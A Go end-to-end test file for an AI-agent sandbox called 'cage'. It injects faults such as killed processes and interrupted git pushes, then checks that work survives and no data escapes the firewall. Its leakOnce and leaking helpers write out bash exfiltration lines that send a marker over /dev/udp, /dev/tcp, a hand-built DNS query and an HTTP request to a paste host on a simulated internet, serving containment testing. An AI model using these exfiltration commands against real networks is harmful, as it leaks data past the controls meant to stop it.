//go:build e2e && faults

package e2e

import (
	"errors"
	"fmt"
	"log/slog"
	"maps"
	"path/filepath"
	"slices"
	"strings"
	"syscall"
	"testing"

	"github.com/go-logr/logr"
	corev1 "k8s.io/api/core/v1"
	"k8s.io/apimachinery/pkg/api/meta"
	"k8s.io/apimachinery/pkg/runtime"
	"k8s.io/client-go/tools/clientcmd"
	"sigs.k8s.io/controller-runtime/pkg/client"

	"cage.dev/cage/api/layout"
	"cage.dev/cage/api/settings"
	"cage.dev/cage/api/v1alpha1"
	"cage.dev/cage/e2e/rig"
	"cage.dev/cage/e2e/world"
	"cage.dev/cage/e2e/world/record"
	"cage.dev/cage/internal/supervise"
)

// victim is a sandbox that a fault is about to strike, and what must hold of it afterwards.
type victim struct {
	box
	// cluster reads objects for less than kubectl costs.
	cluster client.Client
	// leak is what its agent keeps trying to get out, and note what its files hold.
	leak, note string
	// head is its last commit, before the branch's tip upstream, and main that of the default branch.
	head, before, main string
}

// slow skips a test under "make test-faults QUICK=1".
func slow(t *testing.T) {
	if testing.Short() {
		t.Skip("not one of the quick ones")
	}
}

// asVictim makes no sandbox.
func (b box) asVictim() *victim {
	b.Helper()
	scheme := runtime.NewScheme()
	config, err := clientcmd.BuildConfigFromFlags("", b.ok(b.Cage(b.bounded(), "status", "--kubeconfig")))
	b.must(errors.Join(err, corev1.AddToScheme(scheme), v1alpha1.AddToScheme(scheme)))
	config.QPS = -1
	cluster, err := client.New(config, client.Options{Scheme: scheme, Log: logr.FromSlogHandler(slog.DiscardHandler)})
	b.must(err)
	return &victim{box: b, cluster: client.NewNamespacedClient(cluster, settings.SandboxNamespace), main: b.upstream().Tip("main")}
}

// step runs a subtest in which the agent has new work at stake, and then checks that the sandbox has survived.
func (v victim) step(name string, fault func(*victim)) {
	v.run(name, func(b box) {
		v.box = b
		v.work()
		fault(&v)
		v.survived()
	})
}

// apply asks for the sandbox, and does not wait for it.
func (v *victim) apply() {
	v.Helper()
	v.removeLater()
	v.ok(rig.Run(v.kubectlCommand("apply", "-f", "-"), v.ok(v.cage("create", "--dry-run", "-o", "yaml"))))
}

func (v *victim) pod() *corev1.Pod {
	v.Helper()
	pod := &corev1.Pod{}
	v.eventually(func() error { return v.cluster.Get(v.bounded(), client.ObjectKey{Name: v.name()}, pod) })
	return pod
}

// awaitStatus waits until the status is as wanted, and returns the sandbox.
func (v *victim) awaitStatus(what string, wanted func(v1alpha1.AgentSandboxStatus) bool) (sb v1alpha1.AgentSandbox) {
	v.Helper()
	v.eventually(func() error {
		sb = v1alpha1.AgentSandbox{}
		if err := v.cluster.Get(v.bounded(), client.ObjectKey{Name: v.name()}, &sb); err != nil || wanted(sb.Status) {
			return err
		}
		sb.Status.Rules = nil
		return fmt.Errorf("want %s, and the status is %+v", what, sb.Status)
	})
	return sb
}

// holds returns nil if a command's output has each of the texts.
func holds(r rig.Result, texts ...string) error {
	for _, text := range texts {
		if !strings.Contains(r.Output(), text) {
			return fmt.Errorf("want %q in:\n%s", text, r.Output())
		}
	}
	return nil
}

// describes waits until "cage describe" says each of the texts.
func (v *victim) describes(texts ...string) {
	v.Helper()
	v.eventually(func() error { return holds(v.cage("describe"), texts...) })
}

// containers tells a pod and each run of its containers from any other.
func (v *victim) containers() (ids []string) {
	v.Helper()
	v.eventually(func() error { // A sandbox can be ready before the kubelet says that its containers are.
		ids = nil
		for _, c := range v.pod().Status.ContainerStatuses {
			if ids = append(ids, c.ContainerID); !c.Ready {
				return fmt.Errorf("container %q is not ready", c.Name)
			}
		}
		return nil
	})
	return ids
}

// processes lists those of this instance that match.
func (b box) processes(match func(rig.Process) bool) []rig.Process {
	b.Helper()
	all, err := b.Processes()
	b.must(err)
	return slices.DeleteFunc(all, func(p rig.Process) bool { return !match(p) })
}

// only waits until exactly one process of this instance matches.
func (b box) only(what string, match func(rig.Process) bool) (found rig.Process) {
	b.Helper()
	b.eventually(func() error {
		all := b.processes(match)
		if len(all) != 1 {
			return fmt.Errorf("want one %s, got %+v", what, all)
		}
		found = all[0]
		return nil
	})
	return found
}

// running waits for a program in the sandbox's pod, as its container's first process or as another.
func (v *victim) running(program string, first bool, args ...string) rig.Process {
	v.Helper()
	uid := string(v.pod().UID)
	return v.only(program, func(p rig.Process) bool {
		if p.Program == supervise.Keeper {
			p.Program = filepath.Base(p.Args[0])
		}
		return p.Program == program && p.First == first && (args == nil || slices.Equal(p.Args, args)) && strings.Contains(p.Cgroup, uid)
	})
}

func (b box) signal(signal syscall.Signal, processes ...rig.Process) {
	b.Helper()
	for _, p := range processes {
		if err := syscall.Kill(p.PID, signal); !errors.Is(err, syscall.ESRCH) {
			b.must(err)
		}
	}
}

// kill returns once the processes have ended.
func (b box) kill(processes ...rig.Process) {
	b.Helper()
	b.signal(syscall.SIGKILL, processes...)
	b.eventually(func() error {
		all, _ := b.Processes() // A node that has ended has none.
		for _, p := range processes {
			if slices.ContainsFunc(all, func(q rig.Process) bool { return q.PID == p.PID }) {
				return fmt.Errorf("%+v lives", p)
			}
		}
		return nil
	})
}

// obstacle is one in the simulated internet, until it is lifted or the test ends.
type obstacle struct {
	box
	id int
}

// obstruct takes o's path as one under the repository's git address, unless it starts with "/repos/".
func (b box) obstruct(o world.Obstacle) obstacle {
	b.Helper()
	if !strings.HasPrefix(o.PathPrefix, "/repos/") {
		o.PathPrefix = "/" + b.repo + ".git" + o.PathPrefix
	}
	id, err := b.World.Obstruct(o)
	b.must(err)
	b.Cleanup(obstacle{b, id}.lift)
	return obstacle{b, id}
}

func (o obstacle) lift() { o.must(o.World.Lift(o.id)) }

func (o obstacle) await(requests int) {
	o.Helper()
	o.eventually(func() error {
		n, err := o.World.Caught(o.id)
		if err == nil && n < requests {
			err = fmt.Errorf("the obstacle has caught %d requests, want %d", n, requests)
		}
		return err
	})
}

// Obstacles that hold a push before the git host has it, a push whose answer has begun, and a clone halfway through its pack.
func beforePush() world.Obstacle { return world.Obstacle{PathPrefix: "/git-receive-pack"} }
func afterPush() world.Obstacle  { return world.Obstacle{PathPrefix: "/git-receive-pack", Midway: true} }
func midClone() world.Obstacle {
	return world.Obstacle{PathPrefix: "/git-upload-pack", Mentions: "command=fetch", Midway: true}
}

// leakOnce is a script that sends $M to the simulated internet in four ways that the firewall must stop. It starts no process.
func (b box) leakOnce() string {
	return fmt.Sprintf(`{
		echo "$M" >/dev/udp/%[1]s/%[2]d
		printf '\0\1\1\0\0\1\0\0\0\0\0\0\15%%s\7example\3com\0\0\1\0\1' "$M" >/dev/udp/%[3]s/53
		printf '\0%%s\n' "$M" >/dev/tcp/%[1]s/%[2]d
		printf 'GET /%%s HTTP/1.0\r\nHost: %[4]s\r\n\r\n' "$M" >/dev/tcp/%[5]s/80
	} 2>/dev/null || true`, b.World.Hosts[world.RawHost], world.EchoPort, b.World.DNS, world.PasteHost, b.World.Hosts[world.PasteHost])
}

// leakControl shows that each of those ways gets out from a sidecar, so that the record would show an escape.
func (v *victim) leakControl() {
	v.Helper()
	m := mark()
	v.ok(v.kubectl("exec", v.name(), "-c", layout.DispatcherContainer, "--", "bash", "-c", "M="+m+"; "+v.leakOnce()))
	v.eventually(func() error {
		kinds := map[record.Kind]bool{}
		for _, e := range v.arrivals(m) {
			kinds[e.Kind] = true
		}
		if len(kinds) < 4 {
			return fmt.Errorf("of the four ways out, the record shows %v", slices.Collect(maps.Keys(kinds)))
		}
		return nil
	})
}

// leaking is a script that tries once, and then four times a second until survived ends that, or for ten minutes.
func (v *victim) leaking() string {
	v.leak = mark()
	return fmt.Sprintf(`M=%s; trap '' PIPE; try() { %s; }; touch /tmp/$M; try
		(exec 9<> <(:); for ((i = 0; i < 2400; i++)); do read -t 0.25 -u 9 || true; test -e /tmp/$M || break; try; done) </dev/null &>/dev/null &`, v.leak, v.leakOnce())
}

// work gives the agent an unpushed commit, an uncommitted file and a file at home, and has it start leaking.
func (v *victim) work() {
	v.Helper()
	v.note, v.before = mark(), v.upstream().Tip(v.branch)
	v.head = v.do(`%s
		echo %s | tee committed uncommitted >~/note; git add committed; git commit -qm Work; git rev-parse HEAD`, v.leaking(), v.note)
}

// startPush starts a push that outlives its connection to the sandbox.
func (v *victim) startPush() {
	v.Helper()
	v.do(`exec 8>~/pushing; flock 8; (git push && echo accepted || echo failed) </dev/null &>~/pushed &`)
}

// endOfPush waits for that push to end and returns its output, having checked that it claimed no more than happened.
func (v *victim) endOfPush() (output string, accepted bool) {
	v.Helper()
	v.eventually(func() error {
		result := v.sh("flock ~/pushing cat ~/pushed")
		output = result.Stdout
		return result.Err()
	})
	if accepted = strings.HasSuffix(output, "accepted\n"); accepted {
		v.same("upstream's tip after a push that was accepted", v.upstream().Tip(v.branch), v.head)
	}
	return output, accepted
}

// survived checks what must hold after every fault.
func (v *victim) survived() {
	v.Helper()
	v.carriesOn()
	v.reported()
}

func (v *victim) carriesOn() {
	v.Helper()
	// Upstream holds the old tip or the new one, and nothing else has moved.
	if tip := v.upstream().Tip(v.branch); tip != v.before && tip != v.head {
		v.Errorf("upstream has %q, want %q or %q", tip, v.before, v.head)
	}
	v.same("the default branch", v.upstream().Tip("main"), v.main)

	// No work is lost.
	var found rig.Result
	v.eventually(func() error {
		found = v.sh("M=%s; trap '' PIPE; %s; rm -f /tmp/$M; git fsck --no-dangling; git rev-parse HEAD; cat committed uncommitted ~/note 2>/dev/null || true", v.leak, v.leakOnce())
		return found.Err()
	})
	v.same("the work", strings.Fields(found.Stdout), strings.Fields(v.head+strings.Repeat(" "+v.note, 3)))

	// It recovers without help.
	v.eventually(func() error {
		result := v.sh("git commit -q --allow-empty -m Again; git push -q; git rev-parse HEAD")
		v.head = strings.TrimSpace(result.Stdout)
		return result.Err()
	})
	v.same("upstream's tip after the next push", v.upstream().Tip(v.branch), v.head)

	// No packet escaped.
	v.neverArrived(v.leak)
}

// reported waits until the operator has seen the last push, and calls the sandbox well.
func (v *victim) reported() {
	v.Helper()
	v.awaitStatus("a ready sandbox that has pushed "+v.head, func(s v1alpha1.AgentSandboxStatus) bool {
		return s.Phase == v1alpha1.PhaseReady && s.LastPush != nil && s.LastPush.Commit == v.head &&
			meta.IsStatusConditionTrue(s.Conditions, v1alpha1.ConditionPolicyEnforced) &&
			meta.IsStatusConditionTrue(s.Conditions, v1alpha1.ConditionRepositoryReachable)
	})
}
